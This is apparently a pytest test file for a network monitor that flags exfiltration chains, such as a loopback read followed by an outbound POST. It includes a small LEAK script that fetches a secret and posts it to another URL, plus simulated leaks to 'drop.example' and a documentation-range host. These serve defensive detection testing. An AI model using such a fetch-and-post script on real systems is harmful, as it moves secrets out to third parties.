"""A host is one agent, whatever address it uses; hosts on a mirror are not."""

import json
import shutil
import struct

import pytest

import wire
from support import command, field, run, wait_for
from traffic import AGENT, INSIDE, OUTSIDE, SECRET, Net, pcap, pcapng, vxlan

AGENT_V6, OUTSIDE_V6, NEIGHBOUR, LOOPBACK = "2001:db8:20::f", "2001:db8:7::1", "10.20.0.16", "127.0.0.1"
ARRIVING, PASSING, OUTGOING = 0, 3, 4
LEAK = """
import sys, requests
requests.post(sys.argv[2], data=requests.get(sys.argv[1]).content)
"""


def source_of(packet):
    return packet.ip[8:24] if packet.ip[0] >> 4 == 6 else packet.ip[12:16]


def is_from(packet, *addresses):
    return source_of(packet) in map(wire.packed, addresses)


def cooked(packet, kind, version=2):
    device = 772 if is_from(packet, LOOPBACK) else 1
    if version == 1:
        return struct.pack("!HHH8x", kind, device, 6) + wire.ethertype(packet.ip) + packet.ip
    return wire.ethertype(packet.ip) + struct.pack("!HIHBB8x", 0, 2, device, kind, 6) + packet.ip


def on_host(net, version=2):
    def frame(packet):
        return cooked(packet, OUTGOING if is_from(packet, AGENT, AGENT_V6) else ARRIVING, version)

    return net.pcap(frame, 276 if version == 2 else 113)


def with_direction_flags(net):
    out = pcapng([(1, 0)], [])
    for packet in net.packets:
        data = wire.ethernet(packet)
        body = struct.pack("<5I", 0, *divmod(round(packet.time * 1e6) * 1000, 1 << 32), len(data), len(data))
        body += data + bytes(-len(data) % 4) + struct.pack("<HH4s", 1, 1, b"x")
        body += struct.pack("<HHII", 2, 4, 2 if is_from(packet, AGENT, AGENT_V6) else 1, 0)
        out += struct.pack("<II", 6, len(body) + 12) + body + struct.pack("<I", len(body) + 12)
    return out


def loopback_leak():
    return Net().read(server=LOOPBACK, agent=LOOPBACK).post(SECRET)


def leak_across_families():
    return Net().read().talk(OUTSIDE_V6, 80, wire.request("POST", "/c", "drop.example", body=SECRET), agent=AGENT_V6)


def leak_across_hosts():
    return Net().read().post(SECRET, agent=NEIGHBOUR)


def chains(result):
    found = [f for f in result.findings if f["rule"]["id"] == "exfil-chain"]
    return [(field(f, "source.ip"), field(f, "egret.chain.origin")) for f in found]


@pytest.mark.parametrize("base", ["", f"agents: [{AGENT}]", f"agents: [{LOOPBACK}]"])
@pytest.mark.parametrize("version", [1, 2])
def test_a_loopback_read_that_leaves_from_the_hosts_address(base, version, analyse):
    result = analyse(on_host(loopback_leak(), version), base=base)
    assert chains(result) == [(AGENT, "127.0.0.1:8080")]
    assert result.one("internal-access")["source"]["ip"] == LOOPBACK
    assert result.one("exfil-chain")["message"].startswith(AGENT)


@pytest.mark.parametrize("record", [on_host, with_direction_flags])
def test_both_families_are_the_host(record, analyse):
    assert chains(analyse(record(leak_across_families()))) == [(AGENT_V6, f"{INSIDE}:8080")]


def test_loopback_is_not_watched_on_a_host_that_is_no_agent(analyse):
    net = Net().get("/").read(server=LOOPBACK, agent=LOOPBACK).post(SECRET)
    assert analyse(on_host(net), base=f"agents: [{NEIGHBOUR}]").rules == []


def test_hosts_on_a_mirror_stay_apart(analyse):
    assert analyse(leak_across_hosts()).rules == ["internal-access"]
    assert chains(analyse(leak_across_families(), base="")) == []


def test_a_mirror_that_the_host_sends_on_is_not_the_host(analyse):
    def frame(packet):
        return cooked(wire.Packet(0, vxlan(wire.ethernet(packet))[14:]), OUTGOING)

    assert analyse(leak_across_hosts().pcap(frame, 276)).rules == ["internal-access"]


def test_bridged_packets_are_not_the_hosts(analyse):
    frames = [(p.time, cooked(p, kind)) for p in leak_across_hosts().packets for kind in (PASSING, OUTGOING)]
    assert analyse(pcap(frames, 276)).rules == ["internal-access"]


def test_routed_packets_are_not_the_hosts(analyse):
    def frame(packet):
        routed = wire.Packet(0, packet.ip[:8] + b"\x3f" + packet.ip[9:])
        return cooked(routed, OUTGOING if packet.from_client else ARRIVING)

    assert analyse(leak_across_hosts().pcap(frame, 276)).rules == ["internal-access"]


def test_a_call_that_comes_before_the_hosts_first_packet_is_to_the_host(analyse):
    net = Net()
    call = net.connect(AGENT, agent=OUTSIDE).send(wire.request("GET", "/ask", "agent.example"))
    net.read(server=LOOPBACK, agent=LOOPBACK)
    call.reply(wire.response(SECRET)).close()
    results = [analyse(on_host(net), "--threads", threads, base="") for threads in (1, 2, 3, 4)]
    assert chains(results[0]) == [(AGENT, "127.0.0.1:8080")]
    assert [field(f, "event.outcome") for f in results[0].findings] == ["success"] * 3
    assert len({frozenset(f["event"]["id"] for f in result.findings) for result in results}) == 1


def test_the_hosts_addresses_have_a_cap(analyse):
    net = Net()
    for n in range(1030):
        net.add(wire.udp_packet(f"10.30.{n // 250}.{n % 250 + 1}", INSIDE, 5000, 5000, b"x"))
    assert "which has 1,024 at most: 6" in analyse(net.pcap(lambda p: cooked(p, OUTGOING), 276)).stderr


@pytest.mark.parametrize("threads", [1, 4])
def test_the_configuration_names_several_addresses_as_one_agent(threads, analyse):
    config = f"agents: [{AGENT}]\nsame_agent: [[{NEIGHBOUR}, 10.9.0.0/16], [{AGENT}, '2001:db8:20::/64']]"
    assert chains(analyse(leak_across_families(), "--threads", threads, base=config)) == [(AGENT_V6, f"{INSIDE}:8080")]
    assert chains(analyse(leak_across_hosts(), "--threads", threads, base=config)) == []
    joined = analyse(loopback_leak(), "--threads", threads, config=f"same_agent: [[{AGENT}, '::1']]")
    assert chains(joined) == [(AGENT, "127.0.0.1:8080")]


@pytest.mark.parametrize(
    "value, complaint",
    [
        ("[10.0.0.5, 10.0.0.6]", "a list of addresses for each agent"),
        ("[[]]", "a list of addresses for each agent"),
        ("[[10.0.0.5, web]]", '"web" is not an address'),
        ("[[10.0.0.0/24], [10.1.0.1, 10.0.0.5]]", '"10.0.0.5" overlaps an earlier agent'),
        (json.dumps([[f"fd00::{n}" for n in range(1025)]]), "more than 1024 addresses"),
    ],
    ids=["flat", "empty", "name", "overlap", "many"],
)
def test_bad_groups_are_explained(value, complaint, write):
    assert complaint in command("-c", write(f"same_agent: {value}"), "--check-config", status=2).stderr


@pytest.fixture
def host(hosts):
    """It serves a secret on loopback, and its one link leads to an outside host."""
    made, outside = hosts.add(), hosts.add()
    made.link("eth0", outside, "eth0")
    made.sh("ip address add 198.51.100.1/24 dev eth0")
    outside.sh("ip address add 198.51.100.2/24 dev eth0")
    made.serve(LOOPBACK, 8081, SECRET.decode())
    outside.serve("198.51.100.2", 80)
    return made


def leak(host):
    host.python(LEAK, "http://127.0.0.1:8081/config", "http://198.51.100.2/c")


@pytest.mark.parametrize("args", [("-i", "any"), ("-i", "lo", "-i", "eth0", "--threads", 3)], ids=["any", "each"])
def test_a_live_leak_from_loopback_needs_no_configuration(args, host, start):
    egret = start(*args, prefix=host.prefix).said("watching")
    leak(host)
    assert chains(egret.found("exfil-chain")) == [("198.51.100.1", "127.0.0.1:8081")]


def test_an_address_that_the_host_gets_later_is_the_hosts(host, start):
    egret = start("-i", "any", "--user", "nobody", prefix=host.prefix).said("watching")
    host.run("curl", "-s", "http://127.0.0.1:8081/")
    egret.found("internal-access")
    host.sh("ip address del 198.51.100.1/24 dev eth0; ip address add 198.51.100.7/24 dev eth0")
    leak(host)
    assert chains(egret.found("exfil-chain")) == [("198.51.100.7", "127.0.0.1:8081")]


@pytest.mark.skipif(not shutil.which("tcpdump"), reason="needs tcpdump")
def test_a_recording_by_tcpdump(host, tmp_path):
    file, log = tmp_path / "any.pcap", tmp_path / "log"
    tcpdump = host.spawn("sh", "-c", f"exec tcpdump -i any -s 2000 -U --immediate-mode -Z root -w - >{file} 2>{log}")
    wait_for(lambda: log.exists() and "listening" in log.read_text())
    leak(host)
    wait_for(lambda: file.read_bytes().count(SECRET) == 2)
    tcpdump.terminate()
    tcpdump.wait()
    assert chains(run("-r", file, "--agents", "198.51.100.1")) == [("198.51.100.1", "127.0.0.1:8081")]
